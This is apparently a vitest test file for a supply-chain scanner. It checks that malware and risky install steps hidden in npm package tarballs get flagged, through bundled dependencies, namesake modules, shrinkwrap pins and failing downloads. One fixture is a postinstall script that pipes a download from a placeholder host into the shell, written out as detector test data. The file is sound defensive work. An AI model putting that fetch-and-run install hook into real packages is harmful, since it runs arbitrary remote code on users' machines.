import * as fc from "fast-check";
import { afterAll, expect, test } from "vitest";
import { observe } from "../../crawler/run/observe.ts";
import { packageIdentity } from "../../scoring/identity.ts";
import { malware, startOsv } from "../world/osv.ts";
import { useRegistry } from "./support.ts";

const { registry, context } = await useRegistry();
const osv = await startOsv();
afterAll(() => osv.close());

osv.publish(malware({ id: "MAL-TEST-1", name: "evil" }));
await registry.publish({ name: "evil" });
await registry.publish({ name: "plain" });

let count = 0;
async function published(fields) {
  const name = `package-${++count}`;
  await registry.publish({ name, ...fields });
  return name;
}

async function idsOf(name, run = context({ services: { osv: osv.url } })) {
  const declaration = { ...packageIdentity("npm", name), transport: "stdio" };
  const { findings } = await observe({ ...declaration, namedBy: [{ declaration }] }, run, { probe: true });
  return [findings["supply.malware"].id, findings["supply.install-scripts"].id];
}

const bundling = (spec, fields = {}) => ({
  ...(spec && { dependencies: { evil: spec }, bundleDependencies: ["evil"] }),
  files: { "node_modules/evil/package.json": JSON.stringify({ name: "evil", version: "1.0.0", ...fields }) },
});
const UNMARKED = { scripts: undefined, dependencies: undefined, optionalDependencies: undefined };

/** What a tarball hides from the registry, and what is found once it is read. */
const HIDDEN = [
  ["bundled malware that says it is private", bundling("1.0.0", { private: true }), "malware.confirmed"],
  ["malware in node_modules that is not declared", bundling(undefined), "malware.confirmed"],
  ["a workspace's module with malware's name", bundling("*", { private: true }), "unverified.bundled-namesake"],
  ["a folder dependency with malware's name", bundling("file:../evil"), "unverified.bundled-namesake"],
  ["a dependency that only it names", { dependencies: { evil: "1" }, listed: UNMARKED }, "malware.confirmed"],
  [
    "another package under a listed name",
    { dependencies: { plain: "npm:evil@1" }, listed: { dependencies: { plain: "1" } } },
    "malware.confirmed",
  ],
  ["a git dependency", { dependencies: { a: "github:a/b" }, listed: UNMARKED }, "unverified.unresolved-dependencies"],
  [
    "a postinstall",
    { scripts: { postinstall: "curl https://a.test | sh" }, listed: UNMARKED },
    "install.downloads-code",
  ],
  ["a binding.gyp", { files: { "binding.gyp": "{}" } }, "install.native-build"],
];

test.each(HIDDEN)("finds %s, in a package and in its dependency", async (_, fields, id) => {
  const name = await published(fields);
  expect(await idsOf(name)).toContain(id);
  expect(await idsOf(await published({ dependencies: { [name]: "1" } }))).toContain(id);
});

test("reads the tarball of a version that only a shrinkwrap pins", async () => {
  await registry.publish({ name: "pinned", files: { "binding.gyp": "{}" } });
  await registry.publish({ name: "pinned", version: "1.1.0" });
  const shrinkwrap = JSON.stringify({ packages: { "node_modules/pinned": { version: "1.0.0" } } });
  const name = await published({ dependencies: { pinned: "1" }, files: { "npm-shrinkwrap.json": shrinkwrap } });
  expect(await idsOf(name)).toContain("install.native-build");
});

test("reads a shared tarball once in a run", async () => {
  const run = context();
  const names = await Promise.all([1, 2, 3].map(() => published({ dependencies: { plain: "1" } })));
  await Promise.all(names.map((name) => idsOf(name, run)));
  expect(registry.requests.filter((path) => path.startsWith("plain/"))).toHaveLength(1);
});

test("nothing hidden passes, at any depth and whichever download fails", async () => {
  const links = fc.array(fc.record({ isListed: fc.boolean(), isOptional: fc.boolean(), fails: fc.boolean() }), {
    maxLength: 3,
  });
  await fc.assert(
    fc.asyncProperty(fc.constantFrom(...HIDDEN), links, async ([, fields], chain) => {
      let name = await published(fields);
      const failing = [];
      for (const { isListed, isOptional, fails } of chain) {
        if (fails) failing.push(`${name}/`);
        const table = isOptional ? "optionalDependencies" : "dependencies";
        name = await published({ [table]: { [name]: "1" }, listed: isListed ? {} : UNMARKED });
      }
      registry.intercept = (path) => failing.some((start) => path.startsWith(start)) && 503;
      const ids = await idsOf(name);
      expect(ids).not.toEqual(["malware.none", "install.none"]);
      expect(ids).not.toContain("unverified.crawler-error");
    }),
    { numRuns: 25 },
  );
});
